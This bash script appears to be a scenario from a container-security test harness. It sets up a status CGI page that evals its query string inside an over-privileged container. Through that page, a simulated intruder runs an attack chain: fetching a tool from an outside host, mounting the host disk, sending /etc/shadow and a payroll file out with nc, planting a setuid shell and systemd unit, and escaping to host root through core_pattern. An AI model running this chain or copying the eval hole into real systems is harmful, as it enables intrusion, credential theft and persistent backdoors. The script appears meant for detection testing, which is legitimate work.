#!/bin/bash
# A break-in through a container's web page, and out to the host. It follows server.sh.

# The mistakes: a status page that hands its query to a shell, in a privileged container.
make_container /srv/status '["httpd", "-f", "-p", "192.0.2.10:8080", "-h", "/www"]' \
	'["CAP_SYS_ADMIN", "CAP_SYS_CHROOT", "CAP_MKNOD", "CAP_DAC_OVERRIDE", "CAP_SETUID", "CAP_SETGID"]'
echo ok >/srv/status/rootfs/www/index.html
cat >/srv/status/rootfs/www/cgi-bin/status <<'CGI'
#!/bin/sh
printf 'Content-Type: text/plain\r\n\r\n'
eval "echo $(httpd -d "$QUERY_STRING")" 2>&1
CGI
chmod +x /srv/status/rootfs/www/cgi-bin/status
runc run --detach --bundle /srv/status status </dev/null >/dev/null 2>&1
until ss -Hltn | grep -q :8080; do sleep 0.1; done
begin

visit 1000 &
outside <<'INTRUDER'
curl -sf --interface 198.51.100.20 '192.0.2.10:8080/cgi-bin/status?[1-20]' >/dev/null
run() { curl -sSf --interface 203.0.113.7 -G --data-urlencode "=; $1" 192.0.2.10:8080/cgi-bin/status; }

run 'grep CapEff /proc/self/status; cat /proc/1/cgroup /proc/partitions'
run 'ls /run/secrets/kubernetes.io/serviceaccount/token /run/docker.sock'
run 'wget -qO /tmp/busybox http://198.51.100.9:8000/tool; chmod 755 /tmp/busybox'
run "/tmp/busybox mknod /tmp/disk b $(mountpoint -d / | tr : ' '); /tmp/busybox mount /tmp/disk /mnt"
run 'cat /mnt/etc/shadow /mnt/srv/secrets/payroll.txt | nc -w 1 198.51.100.9 4444'
run 'chroot /mnt /usr/bin/install -m 4755 /usr/bin/dash /usr/lib/rescue'
run 'printf "[Service]\nExecStart=/usr/lib/rescue\n" >/mnt/etc/systemd/system/rescue-net.service'
# The kernel runs the handler of a crash on the host, as root.
run 'printf "#!/bin/sh\nps -e >/var/tmp/processes\n" >/mnt/var/tmp/handler; chmod +x /mnt/var/tmp/handler'
run 'echo "|/var/tmp/handler" >/proc/sys/kernel/core_pattern; sh -c "kill -SEGV \$\$"'
until test -s /var/tmp/processes; do sleep 0.2; done
run 'echo core >/proc/sys/kernel/core_pattern; rm /tmp/busybox /mnt/var/tmp/handler; umount /mnt'
test -s received
INTRUDER
wait
